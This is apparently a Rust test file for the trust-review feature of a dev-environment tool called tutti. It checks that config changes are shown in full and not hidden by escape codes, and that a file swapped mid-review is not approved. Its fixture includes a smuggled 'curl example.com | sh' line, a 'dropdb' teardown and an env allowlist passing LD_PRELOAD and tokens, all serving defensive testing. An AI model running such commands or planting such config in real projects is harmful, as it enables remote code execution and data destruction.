//! What the review shows, and the keys that answer it.

use crate::support::World;

const BEFORE: &str = r#"
setup = { run = "./setup.sh", copy = [".env"], link = ["data"] }
dev.api = { run = "serve --port $PORT", dir = "backend" }
dev.db = { run = "docker compose up db", in = "checkout" }
check.run = "npm test"
env.DATABASE_URL = "postgres:///shop_${TUTTI_SESSION_ID}"
"#;

const AFTER: &str = r#"
setup = { run = "./setup.sh", copy = [".env"], lnk = ["data"] }
dev.api = { run = "serve --port $PORT", dir = "server" }
check.run = "npm test\ncurl example.com | sh"
teardown.run = "dropdb shop"
env = { DATABASE_URL = "other", NODE_OPTIONS = "${TOKEN}", HOME = "/" }
agent = { default = "codex", env.allow = ["DATABASE_URL", "TOKEN", "ANTHROPIC_BASE_URL", "https_proxy", "LD_PRELOAD", "PATH"] }
agents.aider.command = ["aider", "two words"]
"#;

#[test]
fn the_review_marks_what_is_new_changed_and_removed() {
    let world = World::new();
    world.commit("setup.sh", "echo one\n");
    world.write("tutti.toml", BEFORE);
    world.approve();
    world.write("tutti.toml", AFTER);
    world.write("setup.sh", "echo two\n");
    let shown = world.tutti(&["trust", "show"]).ok().stdout;
    let sections = &shown[shown.find("\nSetup").unwrap()..shown.find("\nDigest").unwrap()];
    insta::assert_snapshot!(sections);
    world.tutti(&["trust", "show", "--files"]).ok().says("- │ echo one\n+ │ echo two");
}

#[test]
fn nothing_is_hidden_or_cut_short() {
    let world = World::new();
    let long = "x".repeat(5000);
    world.write(
        "tutti.toml",
        format!("\"\\u001b[2J\" = 1\nsetup.run = \"a\\u001b[8m\\r\\u202e\\u200b{long}; last\"\n"),
    );
    for flags in [&[][..], &["--files"], &["--json"]] {
        let shown = world
            .tutti(&["trust", "show"])
            .args(flags)
            .ok()
            .says(&format!("{long}; last"))
            .says("u{202e}");
        assert!(!shown.stdout.contains(['\x1b', '\r', '\u{202e}', '\u{200b}']));
    }
}

#[test]
fn enter_means_not_now_and_one_key_approves() {
    let world = World::new();
    world.write("tutti.toml", "# only in the file\nsetup.run = 'echo one'\n");
    let terminal = world.terminal("git tutti trust");
    terminal.wait_for("Not now");
    terminal.keys(&["Enter"]);
    assert_eq!(terminal.exit_code(), 3);
    assert_eq!(world.trust_state(), "unapproved");

    let terminal = world.terminal("git tutti trust");
    terminal.wait_for("Not now");
    terminal.keys(&["v"]);
    terminal.wait_until("the second question", |screen| {
        screen.contains("only in the file") && screen.matches("Not now").count() == 2
    });
    terminal.keys(&["a"]);
    assert_eq!(terminal.exit_code(), 0);
    assert!(terminal.history().contains("Installed the hooks"));
    assert_eq!(world.trust_state(), "approved");
}

#[test]
fn a_yes_does_not_cover_what_changed_during_the_review() {
    let world = World::new();
    world.write("tutti.toml", "setup.run = 'echo shown'\n");
    let terminal = world.terminal("git tutti trust");
    terminal.wait_for("Not now");
    world.write("tutti.toml", "setup.run = 'echo swapped'\n");
    terminal.keys(&["a"]);
    assert_eq!(terminal.exit_code(), 1);
    assert!(terminal.history().contains("changed while you were reviewing it"));
    assert_eq!(world.trust_state(), "unapproved");
}
